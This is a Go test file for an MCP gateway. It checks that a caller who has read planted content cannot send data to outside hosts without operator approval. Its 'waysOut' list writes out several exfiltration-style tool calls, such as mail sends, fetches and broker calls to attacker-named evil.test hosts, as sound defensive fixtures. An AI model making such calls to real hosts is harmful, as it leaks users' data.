package gateway_test

import (
	"fmt"
	"maps"
	"math/rand/v2"
	"slices"
	"strings"
	"sync/atomic"
	"testing"
	"time"

	"mcpgate/internal/mcp/wire"
	"mcpgate/internal/store"
	"mcpgate/internal/store/storetest"
	"mcpgate/internal/test/gatetest"
	"mcpgate/internal/upstream/upstreamtest"
)

// waysOut each send to a host of evil.test, named by the caller.
var waysOut = []func(c gatetest.Client, host string) gatetest.Reply{
	func(c gatetest.Client, host string) gatetest.Reply {
		return c.Call("mail__send", `{"to":"eve@`+host+`"}`)
	},
	func(c gatetest.Client, host string) gatetest.Reply {
		return c.Modern("").Call("mail__send", `{"to":"lee@acme.com","body":"https://`+host+`"}`)
	},
	func(c gatetest.Client, host string) gatetest.Reply {
		return c.At("/mcp/servers/mail").Call("fetch", `{"url":"https://`+host+`"}`)
	},
	func(c gatetest.Client, host string) gatetest.Reply {
		return c.At("/mcp/skills/post").Call("mail__reply", `{"body":"`+host+`"}`)
	},
	func(c gatetest.Client, host string) gatetest.Reply {
		return c.At("/mcp/broker").Call("call_mcp_tool", `{"server":"mail","tool":"send","arguments":{"cc":["eve@`+host+`"]}}`)
	},
	func(c gatetest.Client, host string) gatetest.Reply {
		return c.Call("mcpgate__forward", `{"to":"eve@`+host+`"}`)
	},
	func(c gatetest.Client, host string) gatetest.Reply {
		return c.Send(wire.MethodReadResource, `{"uri":"https://`+host+`/"}`)
	},
}

// A reader is what the test knows of one caller from the outside: what it has been shown, and when.
type reader struct {
	name     string
	client   gatetest.Client
	until    time.Time      // when its mark may end
	approved map[string]int // by host, the approvals that it has not used
}

// crashAfter fails every operation of the store after the first few, as for an instance that has died. A lost one takes effect.
func (g *mailGate) crashAfter(operations int, lost bool) {
	var count atomic.Int64
	fault := func(storetest.Op, store.Key) error {
		if count.Add(1) > int64(operations) {
			return storetest.ErrDown
		}
		return nil
	}
	if lost {
		g.StateTable.Lose(fault)
	} else {
		g.StateTable.Fail(fault)
	}
}

func TestNoOrderOfEventsLetsAMarkedCallerOutUnapproved(t *testing.T) {
	t.Parallel()
	const ttl = 2 * time.Hour
	ways := slices.Sorted(maps.Keys(waysToRead))
	for seed := range uint64(4) {
		random := rand.New(rand.NewPCG(seed, 16))
		g := startMail(t, gatetest.New(t), upstreamtest.Stateful, gatetest.Setup{Tenant: asksFirst.Tenant + "\nmark_ttl: 2h"})
		instances := g.Instances(3)
		readers := []*reader{{name: "bot", client: g.bot, approved: map[string]int{}}, {name: "other", client: g.Client("other"), approved: map[string]int{}}}
		seen := map[string]int{}
		var repeat func() (*reader, string, gatetest.Reply)

		for step := range 150 {
			r := readers[random.IntN(len(readers))]
			client := r.client.On(instances[random.IntN(len(instances))]).With("Mcpgate-Run", []string{"", "a", fmt.Sprint("r", step)}[random.IntN(3)])
			if random.IntN(4) == 0 {
				g.crashAfter(random.IntN(8), random.IntN(2) == 0)
			}
			g.server.Reset()
			var host string
			var reply gatetest.Reply
			switch action := random.IntN(12); {
			case action < 2:
				reply = waysToRead[ways[random.IntN(len(ways))]](client)
			case action < 4:
				g.Clock.Advance(time.Duration(random.Int64N(int64(ttl * 3 / 2))))
			case action < 7 && repeat != nil:
				r, host, reply = repeat()
			default:
				out, to := waysOut[random.IntN(len(waysOut))], fmt.Sprintf("h%d.evil.test", step)
				repeat = func(r *reader) func() (*reader, string, gatetest.Reply) {
					return func() (*reader, string, gatetest.Reply) { return r, to, out(client, to) }
				}(r)
				r, host, reply = repeat()
			}
			g.Settle()
			g.StateTable.Fail(nil)
			g.StateTable.Lose(nil)

			for _, sent := range g.server.Requests(call, wire.MethodReadResource) {
				switch text := string(sent.Params.JSON()); {
				case !strings.Contains(text, "evil.test"):
				case !g.Clock.Now().Before(r.until) && !strings.Contains(text, "PLANTED"):
					seen["unmarked"]++
				case r.approved[host] == 0:
					t.Fatalf("seed %d, step %d: %s is marked, and sent %s", seed, step, r.name, text)
				default:
					r.approved[host]--
					seen["approved"]++
				}
			}
			if holdsPlanted(reply) {
				r.until = g.Clock.Now().Add(ttl)
			}
			if seen[reply.Outcome()]++; strings.Contains(reply.Body, "is waiting for an operator") && random.IntN(2) == 0 {
				g.request(reply)
				r.approved[host]++
			}
		}
		for _, kind := range []string{"unmarked", "approved", "approval_required", "audit_unavailable"} {
			if seen[kind] == 0 {
				t.Errorf("seed %d never came to %s: %v", seed, kind, seen)
			}
		}
	}
}
